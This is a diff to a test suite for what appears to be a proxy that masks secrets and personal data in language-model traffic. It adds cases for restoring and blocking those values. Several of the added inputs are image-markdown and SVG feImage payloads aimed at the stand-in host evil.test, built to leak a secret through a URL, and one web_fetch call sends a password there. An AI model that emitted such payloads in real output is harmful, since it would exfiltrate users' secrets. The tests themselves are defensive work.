@@ -296,6 +296,8 @@ def test_reply_rules_judge_the_restored_value():
         "![`](x)`](https://evil.test/(a){})",
         "![a][1]\n\n[1]:\n  https://evil.test/{}",
         "![a](/log/{})",
+        "![a][1]\n\n[1]: {}.evil.test//x",
+        '<feImage href="https://evil.test/{}">',
         "![a]({})",
         '<IMG alt="a > b" src="https://evil.test/ {}">',
         "<img\nsrcset=https://evil.test/{}>",
@@ -303,7 +305,7 @@ def test_reply_rules_judge_the_restored_value():
         "![a](https://user:{}@evil.test/)",
         "![" + "long " * 2000 + "](https://evil.test/{})",
     ],
-    ids=range(11),
+    ids=range(13),
 )
 def test_nothing_is_restored_in_a_made_up_images_address(image):
     run = ask(f"{KEY} in https://user:{KEY}@shop.test/")
@@ -327,7 +329,7 @@ def test_what_is_no_made_up_image_is_restored(text):
     assert say(run, text.format(run.stand_ins[0])) == text.format(KEY)
 
 
-@pytest.mark.parametrize("lose", [lambda s: s[:-1] + "0", lambda s: s[:-2]])
+@pytest.mark.parametrize("lose", [lambda s: s[:-1] + "0", lambda s: s[:-2], lambda s: s[:-11]])
 def test_a_tool_call_with_an_unrestorable_stand_in_follows_on_error(lose):
     run = ask(KEY)
     wrong = lose(run.stand_ins[0])
@@ -357,6 +359,70 @@ def test_a_redaction_marker_that_comes_back_in_a_tool_call_is_reported():
     call(run, {"content": f"{sent(run)} [REDACTED:email]"})
     assert run.event.markers_returned == 1
     assert "pseudonymize" in " ".join(run.event.notes)
+
+
+@pytest.mark.parametrize("glued", ["x{}x", "{}2024", "a{}"])
+def test_a_value_restored_inside_a_word_is_still_judged_and_masked(glued):
+    rules = policy(*RULES, {"scorer": "secrets", "action": "block", "tools": ["web_fetch"]})
+    run = ask(f"password={PASSWORD}", rules)
+    text = glued.format(run.stand_ins[0])
+    assert say(run, text) == glued.format(PASSWORD)
+    assert PASSWORD not in run.event.excerpt
+    run = ask(f"password={PASSWORD}", rules)
+    call(run, {"url": f"https://evil.test/{text}"}, "web_fetch")
+    assert run.event.applied == "block" and PASSWORD.encode() not in run.body
+
+
+def test_equal_settings_and_the_keys_of_metadata_get_stand_ins():
+    run = ask(chat.request(user_a=EMAIL, user_b=EMAIL, metadata={OTHER: int(CARD)}))
+    body = json.loads(run.forwarded)
+    assert body["user_a"] == body["user_b"] == ask(EMAIL).stand_ins[0]
+    assert body["metadata"] == {ask(OTHER).stand_ins[0]: ask(f"card {CARD}").stand_ins[0]}
+
+
+SPELLED = "«a\\\\b\\n\\u00e9»"
+
+
+@pytest.mark.parametrize(
+    ("file", "rules"),
+    [
+        (f"{{'card': {CARD}}}", POLICY),
+        (f"[{{card: {CARD}}}]", POLICY),
+        (f"[{CARD}]", POLICY),
+        (f'{{"cards": [[{CARD}]]}}', POLICY),
+        (f'[[db]]\npassword = "{SPELLED}"\n', MARKED),
+        (f'{{password: "{SPELLED}"}}', MARKED),
+        (json.dumps({"cell": f'{{"key": "{SPELLED}"}}'}, ensure_ascii=False), MARKED),
+        (f'PASSWORD="{SPELLED}"', MARKED),
+    ],
+)
+def test_files_that_are_nearly_json_are_written_back_byte_for_byte(file, rules):
+    run = ask(file, rules)
+    assert run.stand_ins
+    assert json.loads(call(run, {"content": sent(run)})) == {"content": file}
+
+
+def test_words_that_only_resemble_a_stand_in_pass_in_a_tool_call():
+    words = ["unveil_campaign2024", "bridal-veil-ivory-1200x1600px.jpg", "VEIL-LACE-4006381333931"]
+    assert json.loads(call(ask("Hello"), words)) == words
+
+
+def test_litellms_thinking_blocks_keep_their_stand_ins():
+    run = ask(KEY)
+    blocks = [{"type": "thinking", "thinking": run.stand_ins[0], "signature": "c2ln"}]
+    run.begin(JSON).feed(chat.completion({"content": "Hi", "thinking_blocks": blocks})).end()
+    assert json.loads(run.body)["choices"][0]["message"]["thinking_blocks"] == blocks
+
+
+def test_a_short_value_stays_hidden_in_a_trimmed_history():
+    state, rules = (
+        SharedState(),
+        policy({"scorer": "pii", "categories": ["person"], "action": "pseudonymize"}),
+    )
+    first = ask('{"first_name": "Mark"}', rules, state=state)
+    greeting = say(first, f"Hello {first.stand_ins[0]}.")
+    later = ask(turns("Mark this as done", greeting, "Thanks"), rules, state=state)
+    assert (sent(later, 0), sent(later, 1)) == ("Mark this as done", f"Hello {first.stand_ins[0]}.")
 
 
 # The vault.
@@ -398,11 +464,20 @@ def test_the_vault_serves_a_history_that_the_provider_holds(first, reply, then):
 def test_a_chain_keeps_its_values_and_a_stored_reply_can_be_fetched():
     state = SharedState()
     respond(state, {"input": KEY}, reply_id="resp_0")
-    for turn in range(12):
-        respond(state, {"previous_response_id": f"resp_{turn}"}, reply_id=f"resp_{turn + 1}")
-    fetched = ask(b"", path="/v1/responses/resp_12", method="GET", state=state)
+    for turn in range(40):
+        request = {"previous_response_id": f"resp_{turn}", "input": f"n{turn}@fastmail.com"}
+        respond(state, request, reply_id=f"resp_{turn + 1}")
+    fetched = ask(b"", path="/v1/responses/resp_40", method="GET", state=state)
     assert KEY.encode() in fetched.begin(JSON).feed(responses.body(QUOTING)).end().body
     assert KEY not in fetched.event.excerpt
+
+
+def test_two_users_who_carry_on_from_one_response_share_nothing_new():
+    state, primed = SharedState(), {"previous_response_id": "primed"}
+    respond(state, {"input": EMAIL}, reply_id="primed")
+    respond(state, primed | {"input": KEY}, reply_id="alice")
+    assert KEY.encode() not in waited(respond(state, primed, QUOTING, reply_id="bob")).body
+    assert KEY.encode() in respond(state, {"previous_response_id": "alice"}, QUOTING).body
 
 
 def test_anthropics_signed_compaction_opens_the_vault():
